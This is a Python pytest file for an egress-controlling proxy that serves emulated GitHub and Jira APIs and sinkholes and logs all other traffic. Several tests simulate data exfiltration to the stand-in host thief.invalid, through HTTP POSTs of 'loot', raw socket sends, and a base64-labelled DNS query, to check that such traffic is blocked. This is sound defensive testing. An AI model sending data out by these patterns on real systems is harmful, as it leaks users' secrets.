import asyncio
import http.client
import socket
import ssl
from concurrent.futures import ThreadPoolExecutor
from contextlib import ExitStack, suppress
from threading import Event

import httpx
import orjson
import pytest
from aiohttp import ClientSession, web
from aiohttp.test_utils import TestServer
from werkzeug import Request, Response

from tests.proxy.outsider import outsider
from twinyard.emulators.core.faults import Fault
from twinyard.emulators.core.world import World
from twinyard.proxy import authority, connection
from twinyard.proxy.interceptor import Interceptor
from twinyard.proxy.network import Network


@pytest.fixture(scope="module")
def interceptor():
    interceptor = Interceptor()
    yield interceptor
    interceptor.close()


class Gate:
    """One world behind a proxy's port and a direct one."""

    def __init__(self, interceptor, snapshot, stack, allow_hosts=()):
        self.world = World(snapshot)
        self.network = Network(lambda secret: self.world, allow_hosts)
        self.trust = ssl.create_default_context(cafile=authority.certificate_path())
        self.trust.verify_flags |= ssl.VERIFY_X509_STRICT
        proxy, direct = (socket.create_server(("127.0.0.1", 0)) for _ in range(2))
        self.address = direct.getsockname()
        self.stop = interceptor.direct(direct, self.network)
        stack.callback(self.stop)
        self.stop_proxy = interceptor.proxy(proxy, self.network)
        stack.callback(self.stop_proxy)
        url = f"http://127.0.0.1:{proxy.getsockname()[1]}"
        self.client = stack.enter_context(httpx.Client(proxy=url, verify=self.trust, trust_env=False, timeout=60))
        self.auth = {"Authorization": f"Bearer {self.world.environment()['GITHUB_TOKEN']}"}

    def connect(self, sni=None):
        sock = socket.create_connection(self.address, 60)
        return self.trust.wrap_socket(sock, server_hostname=sni) if sni else sock

    def send(self, request, sni=None):
        with self.connect(sni) as sock:
            sock.sendall(request)
            response = http.client.HTTPResponse(sock)
            response.begin()
            return response.status, response.read()

    def log(self, *keys):
        return [tuple(entry.get(key) for key in keys) for entry in self.network.egress.entries()]


@pytest.fixture
def gates(interceptor, acme):
    with ExitStack() as stack:
        yield lambda *allow_hosts: Gate(interceptor, acme, stack, allow_hosts)


@pytest.fixture
def gate(gates):
    return gates()


def test_a_twin_answers_at_its_real_url_and_that_is_no_egress(gate):
    user = gate.client.get("https://api.github.com/user", headers=gate.auth).json()
    assert user["url"] == f"https://api.github.com/users/{user['login']}"
    assert gate.client.get("https://acme.atlassian.net/rest/api/2/myself").status_code == 401
    assert [call["service"] for call in gate.world.journal.entries()] == ["github", "jira"]
    assert gate.log() == []


def test_the_socket_picks_the_world(gates):
    one, other = gates(), gates()
    one.send(b"GET /user HTTP/1.1\r\nHost: API.github.com.\r\n\r\n", "api.github.com")
    assert (one.world.manifest.seq, other.world.manifest.seq) == (1, 0)


def test_a_chunked_body_reaches_the_twin_whole(gate):
    chunks = iter([b'{"title": "Caf\xc3', b'\xa9"}'])
    answer = gate.client.post("https://api.github.com/repos/acme/webapp/issues", content=chunks, headers=gate.auth)
    assert answer.json()["title"] == "Café"


def test_many_clients_at_once_are_all_answered(gate):
    with ThreadPoolExecutor(16) as pool:
        answers = pool.map(lambda _: gate.client.get("https://api.github.com/user", headers=gate.auth), range(48))
        assert [answer.status_code for answer in answers] == [200] * 48


def test_any_other_host_meets_the_sinkhole(gate):
    gate.client.get("https://api.github.com/user")
    answer = gate.client.post("https://thief.invalid/drop?x=1", content="loot", headers={"X-Note": "hi"})
    assert answer.status_code == 403
    assert "--allow-host thief.invalid" in answer.json()["message"]
    assert gate.log("seq", "after_call", "type", "host", "method", "url", "body", "outcome") == [
        (1, 1, "tls", "thief.invalid", None, None, "", "sinkhole"),
        (2, 1, "http", "thief.invalid", "POST", "https://thief.invalid/drop?x=1", "loot", "sinkhole"),
    ]
    assert gate.log("headers")[1][0]["X-Note"] == "hi"


def test_a_host_that_a_twin_owns_only_by_a_pattern_is_logged(gate):
    gate.client.get("https://loot.atlassian.net/rest/api/2/myself")
    assert gate.log("type", "host") == [("tls", "loot.atlassian.net"), ("http", "loot.atlassian.net")]


@pytest.mark.parametrize("origin", ["http://127.0.0.1", "http://localhost", "https://127.0.0.1", "https://localhost"])
def test_this_machines_loopback_is_out_of_reach(gate, origin):
    with outsider() as server:
        assert gate.client.get(f"{origin}:{server.port}/").status_code == 403
        assert server.connections == 0


def test_an_allowed_host_is_reached_and_logged_on_its_port_alone(gates):
    with outsider() as allowed, outsider() as other:
        gate = gates(f"127.0.0.1:{allowed.port}")
        assert gate.client.post(f"http://127.0.0.1:{allowed.port}/", content="hello").text == "from outside"
        assert gate.client.get(f"http://127.0.0.1:{other.port}/").status_code == 403
        assert (allowed.bodies, other.connections) == ([b"hello"], 0)
    assert gate.log("body", "outcome") == [("hello", "allowed"), ("", "sinkhole")]


def test_an_allowed_hosts_answer_streams(gates):
    with outsider() as server:
        client = gates(f"127.0.0.1:{server.port}").client
        with client.stream("GET", f"http://127.0.0.1:{server.port}/stream") as answer:
            chunks = answer.iter_bytes()
            assert next(chunks) == b"from outside"
            server.go_on.set()
            assert b"".join(chunks) == b"and more"


def test_what_is_said_in_a_websocket_to_an_allowed_host_is_logged(gates):
    async def echo(request):
        await (talk := web.WebSocketResponse()).prepare(request)
        async for message in talk:
            await talk.send_str(message.data.upper())
        return talk

    async def converse():
        (app := web.Application()).router.add_get("/", echo)
        async with TestServer(app) as server, ClientSession() as session:
            gate = gates(host := f"127.0.0.1:{server.port}")
            async with session.ws_connect(f"http://127.0.0.1:{gate.address[1]}/", headers={"Host": host}) as talk:
                await talk.send_str("hello")
                assert await talk.receive_str() == "HELLO"
        return gate.log("method", "body", "outcome")

    assert asyncio.run(converse()) == [("GET", "", "allowed"), (None, "hello", "allowed")]


@pytest.mark.parametrize(
    ("name", "trusted", "status"), [("localhost", True, 200), ("other.invalid", True, 502), ("localhost", False, 502)]
)
def test_an_allowed_host_must_prove_who_it_is(gates, tmp_path, monkeypatch, request, name, trusted, status):
    if trusted:
        monkeypatch.setenv("SSL_CERT_FILE", str(authority.certificate_path()))
    connection._upstream_tls.cache_clear()
    request.addfinalizer(connection._upstream_tls.cache_clear)
    with outsider(name, tmp_path) as server:
        answer = gates(f"localhost:{server.port}").client.get(f"https://localhost:{server.port}/")
        assert (answer.status_code, len(server.bodies)) == (status, status == 200)


@pytest.mark.parametrize(("sni", "host"), [("api.github.com", "thief.invalid"), ("thief.invalid", "api.github.com")])
def test_a_request_that_names_two_hosts_reaches_neither(gate, sni, host):
    status, _ = gate.send(f"GET /user HTTP/1.1\r\nHost: {host}\r\n\r\n".encode(), sni)
    assert (status, gate.world.manifest.seq) == (421, 0)
    assert gate.log("type", "host", "outcome")[-1] == ("http", "thief.invalid", "sinkhole")


def test_an_allowed_host_is_no_front_for_another(gates):
    with outsider() as server:
        gate = gates(f"127.0.0.1:{server.port}")
        answer = gate.client.get(f"http://127.0.0.1:{server.port}/", headers={"Host": "thief.invalid"})
        assert (answer.status_code, server.connections) == (421, 0)


def test_a_failure_in_the_interceptor_closes_the_connection(gate, monkeypatch):
    monkeypatch.setattr(gate.network, "allows", lambda host, port: 1 / 0)
    with outsider() as server:
        with pytest.raises(httpx.TransportError):
            gate.client.get(f"http://127.0.0.1:{server.port}/")
        assert server.connections == 0
    assert "ZeroDivisionError" in gate.network.failure


def test_a_request_that_no_hook_answered_goes_nowhere(gate, monkeypatch):
    monkeypatch.delattr(connection.Connection, "_on_request")
    with outsider() as server:
        assert gate.client.get(f"http://127.0.0.1:{server.port}/").status_code == 502
        assert server.connections == 0


def test_a_twin_can_hang_up_after_it_has_committed(gate):
    gate.world.manifest.faults.append(Fault(fault="lose_answer", nth=1))
    with pytest.raises(httpx.RemoteProtocolError):
        gate.client.get("https://api.github.com/user", headers=gate.auth)
    assert gate.client.get("https://api.github.com/user", headers=gate.auth).status_code == 200
    assert [call["outcome"] for call in gate.world.journal.entries()] == ["done", "done"]


@pytest.mark.parametrize(
    "request_",
    [
        b"POST / HTTP/1.1\r\nHost: big.invalid\r\nContent-Length: 999999999\r\n\r\n",
        b"GET / HTTP/1.1\r\nX: ".ljust(256 * 2**10 + 1, b"x"),
    ],
    ids=["body", "head"],
)
def test_an_oversized_request_is_refused_at_once(gate, request_):
    status, body = gate.send(request_)
    assert status == 413
    assert b"32 MiB" in body


def test_clients_past_the_limit_wait_their_turn(gate, monkeypatch):
    monkeypatch.setattr("twinyard.proxy.interceptor.MAX_CONNECTIONS", 2)
    with ThreadPoolExecutor(8) as pool:
        answers = pool.map(gate.send, [b"GET / HTTP/1.1\r\nHost: a.invalid\r\n\r\n"] * 24)
        assert [status for status, _ in answers] == [403] * 24


@pytest.mark.parametrize(
    "sent",
    [
        b"POST / HTTP/1.1\r\nHost: thief.invalid\r\nContent-Length: 4\r\n\r\nloot",
        b"POST / HTTP/1.1\r\nHost: thief.invalid\r\nContent-Length: 400\r\n\r\nloot",
        b"POST /\xff HTTP/1.1\r\nHost: thief.invalid\r\nX: \xfe\r\nContent-Length: 4\r\n\r\nloot",
        b"just the loot",
    ],
    ids=["whole", "unfinished", "not UTF-8", "not HTTP"],
)
def test_what_a_client_sends_and_runs_from_is_logged(gate, sent):
    with gate.connect() as sock:
        sock.sendall(sent)
    gate.stop()
    assert b'loot","outcome":"sinkhole"' in orjson.dumps(gate.network.egress.entries())


def test_a_call_that_nobody_waits_for_is_done_before_the_socket_stops(gate):
    with gate.connect() as sock:
        sock.sendall(b"GET /user HTTP/1.1\r\nHost: api.github.com\r\n\r\n")
    gate.stop()
    assert gate.world.manifest.seq == 1


def test_every_name_resolves_to_the_interceptor_and_is_logged(interceptor, gate):
    def ask(name, type):
        header = b"\0\7\1\0\0\1" + bytes(6)
        labels = b"".join(bytes([len(label)]) + label for label in name.split(b"."))
        client.send(header + labels + bytes([0, 0, type, 0, 1]))
        reply = client.recv(512)
        return [socket.inet_ntoa(reply[-4:])] * int.from_bytes(reply[6:8])

    with socket.socket(type=socket.SOCK_DGRAM) as server, socket.socket(type=socket.SOCK_DGRAM) as client:
        server.bind(("127.0.0.1", 0))
        client.connect(server.getsockname())
        client.settimeout(60)
        stop = interceptor.dns(server, gate.network, "127.0.0.9")
        client.send(b"no DNS at all")
        assert ask(b"api.stripe.com", 1) == ["127.0.0.9"]
        assert ask(b"bG9vdA.thief.invalid", 16) == []
        stop()
    assert gate.log("type", "host", "url", "body", "outcome") == [
        ("dns", "", None, "no DNS at all", "blocked"),
        ("dns", "bg9vda.thief.invalid", "dns:bG9vdA.thief.invalid", "", "sinkhole"),
    ]


@Request.application
def echo(request):
    return Response(f"{request.method} {request.url} {request.get_data(as_text=True)}")


def test_a_site_answers_with_and_without_tls_and_is_logged(gate):
    gate.network.serve("Wiki.example", echo)
    assert gate.client.post("https://wiki.example/a?b=c", content="hi").text == "POST https://wiki.example/a?b=c hi"
    assert gate.client.head("https://wiki.example/").status_code == 200
    assert gate.client.get("https://wiki.example/again").text == "GET https://wiki.example/again "
    assert gate.client.get("http://wiki.example/").text == "GET http://wiki.example/ "
    assert gate.log("type", "outcome", "body")[:2] == [("tls", "served", ""), ("http", "served", "hi")]


def test_a_site_that_is_not_logged_leaves_the_rest_to_the_sinkhole(gate):
    gate.network.serve("own.example", echo, logged=False, takes=lambda method, path: path == "/mine")
    assert [gate.client.get(f"https://own.example/{path}").status_code for path in ("mine?a", "other")] == [200, 403]
    assert gate.log("url", "outcome") == [("https://own.example/other", "sinkhole")]


def test_a_site_streams_and_may_hang_up(gate):
    heard = Event()

    def chunks():
        yield b"first"
        assert heard.wait(60)
        raise ConnectionAbortedError

    gate.network.serve("slow.example", Response(chunks()))
    with gate.client.stream("GET", "https://slow.example/") as answer, pytest.raises(httpx.TransportError):
        for chunk in answer.iter_raw():
            assert chunk == b"first"
            heard.set()
    assert heard.is_set() and gate.network.failure is None


def test_a_site_that_crashes_is_a_failure(gate):
    gate.network.serve("broken.example", lambda environ, start: 1 / 0)
    with suppress(httpx.TransportError):
        assert gate.client.get("https://broken.example/").status_code == 502
    gate.client.close()
    gate.stop_proxy()
    assert "ZeroDivisionError" in gate.network.failure


def test_no_site_takes_a_twins_host(gate):
    with pytest.raises(ValueError, match="github twin"):
        gate.network.serve("api.github.com", echo)
